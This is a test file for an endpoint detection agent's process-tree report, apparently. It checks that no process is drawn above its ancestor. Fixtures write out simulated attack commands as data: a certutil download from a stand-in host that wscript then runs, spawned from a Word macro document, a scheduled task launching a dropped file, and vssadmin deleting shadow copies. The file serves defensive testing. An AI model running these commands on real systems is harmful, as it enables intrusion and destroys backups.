"""No process is drawn above its own ancestor."""

import msgspec
import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from agent.report.story import Step, story_of
from agent.report.tree_picture import as_text, tree_picture
from agent.state import open_state
from agent.store import incidents
from agent.store.filters import Filter
from feature_spec.process import MAX_ANCESTORS, Identity
from tests.support.pipeline import Bench
from tests.support.running import command
from tests.support.stories import Story

SYSTEM = "C:\\Windows\\System32\\"
FETCH = "-urlcache -f http://files.example/x.js C:\\Users\\Public\\x.js"


def stories(database):
    every = incidents.numbered(database, incidents.matching(database, Filter(statuses=())))
    return [story_of(database, record) for record in every]


def outline(story):
    return [line[: line.index(".")].lower() for line in as_text(story.steps)]


def drawn_above(steps):
    """Each process's id, with the ids of those that the picture's lines lead up to."""
    for step in steps:
        snapshot = step.case.snapshot
        snapshot.who, *ancestors = (
            msgspec.structs.replace(who, command_line=who.id) for who in (snapshot.who, *snapshot.ancestors)
        )
        snapshot.ancestors, step.case.uncut_commands = tuple(ancestors), {}
    above, at = {}, {}
    for node in (node for part in tree_picture(steps) for node in part.nodes):
        assert node.whole_text not in above
        parent = node.joint and at[node.joint[1]]
        above[node.whole_text] = [parent, *above[parent]] if parent else []
        at[node.y + 24] = node.whole_text
    return above


def test_a_shell_that_fetches_a_script_and_runs_it_stays_below_word():
    story = Story()
    word = story.start("C:\\Program Files\\Microsoft Office\\WINWORD.EXE", "invoice.docm")
    shell = story.start(SYSTEM + "cmd.exe", f"/c certutil {FETCH} && wscript C:\\Users\\Public\\x.js", word)
    story.act(story.start(SYSTEM + "certutil.exe", FETCH, shell), "file_create", "C:\\Users\\Public\\x.js")
    story.start(SYSTEM + "wscript.exe", "C:\\Users\\Public\\x.js", shell)
    (told,) = stories(Bench().feed(story).database)
    assert any(step.row.is_caused for step in told.steps)
    assert outline(told) == ["explorer", "  winword", "    cmd", "      certutil", "      wscript"]


def test_what_a_task_ran_hangs_below_the_maker_of_the_task():
    story, dropped = Story(), "C:\\Users\\ann\\AppData\\Local\\Temp\\update.exe"
    word = story.start("C:\\Program Files\\Microsoft Office\\WINWORD.EXE", "invoice.docm")
    story.start(SYSTEM + "schtasks.exe", f"/create /tn Updater /tr {dropped} /sc once /st 09:00", word)
    payload = story.start(dropped, parent=story.running(SYSTEM + "svchost.exe", 1100))
    story.start(SYSTEM + "vssadmin.exe", "delete shadows /all /quiet", payload)
    (told,) = stories(Bench().feed(story).database)
    assert outline(told) == ["explorer", "  winword", "    schtasks", "      update", "        vssadmin"]


@pytest.fixture(scope="module")
def any_step():
    return stories(Bench().feed(Story().dump_hashes()).database)[0].steps[0]


@pytest.mark.slow
@settings(max_examples=300)
@given(st.data())
def test_whatever_caused_what_no_process_is_drawn_twice_or_above_its_ancestor(any_step, data):
    lines = []
    for number in range(data.draw(st.integers(2, 18))):
        # Mostly the one before, so that lines grow longer than a finding keeps.
        parent = data.draw(st.sampled_from([number - 1] * (2 * number) + list(range(-1, number))))
        ancestors = lines[parent] if parent >= 0 else []
        name = data.draw(st.sampled_from(["tool", "tool", "svchost"])) if len(ancestors) < 3 else "tool"
        started = data.draw(st.sampled_from([None, 100.0 + number]))
        lines.append([Identity(f"p{number}", image=f"{SYSTEM}{name}.exe", started=started), *ancestors])
    steps = []
    for number, detector in data.draw(
        st.lists(st.tuples(st.integers(0, len(lines) - 1), st.sampled_from(["intrusion", "ransomware"])), unique=True)
    ):
        who, *ancestors = lines[number]
        snapshot = msgspec.structs.replace(any_step.case.snapshot, who=who, ancestors=tuple(ancestors[:MAX_ANCESTORS]))
        case = msgspec.structs.replace(any_step.case, snapshot=snapshot, detector=detector)
        steps.append(Step(msgspec.structs.replace(any_step.row, first_time=200.0 + len(steps)), case))
    for step in steps:
        step.row.tied_to, step.row.tied_by = data.draw(st.sampled_from(steps)).case.id, "goes back to it"
        step.row.is_caused = data.draw(st.booleans())
    above = drawn_above(steps)
    assert above.keys() >= {step.case.snapshot.who.id for step in steps}
    for who, *ancestors in lines:
        assert not any(who.id in above.get(ancestor.id, ()) for ancestor in ancestors)


def test_a_cause_far_below_its_effect_is_not_drawn_above_it(any_step):
    """Neither finding knows of the other's process."""
    line = [Identity(f"p{number}", image="tool.exe", started=100.0 + number) for number in range(MAX_ANCESTORS + 3)]
    effect, cause = (
        Step(
            msgspec.structs.replace(any_step.row),
            msgspec.structs.replace(
                any_step.case, snapshot=msgspec.structs.replace(any_step.case.snapshot, who=who, ancestors=ancestors)
            ),
        )
        for who, ancestors in ((line[0], ()), (line[-1], tuple(line[-2:1:-1])))
    )
    effect.row.tied_to, effect.row.tied_by, effect.row.is_caused = cause.case.id, "goes back to it", True
    assert drawn_above([effect, cause])["p0"] == []


def test_no_process_of_a_recorded_attack_is_drawn_above_its_ancestor(public_data, tmp_path):
    command("replay", *public_data.glob("sysmon/aptsimulator/*Server2022*"), "--state", tmp_path)
    told = stories(open_state(tmp_path))
    assert any(step.row.is_caused for story in told for step in story.steps)
    for story in told:
        above = drawn_above(story.steps)
        for snapshot in (step.case.snapshot for step in story.steps):
            assert not any(snapshot.who.id in above.get(ancestor.id, ()) for ancestor in snapshot.ancestors)
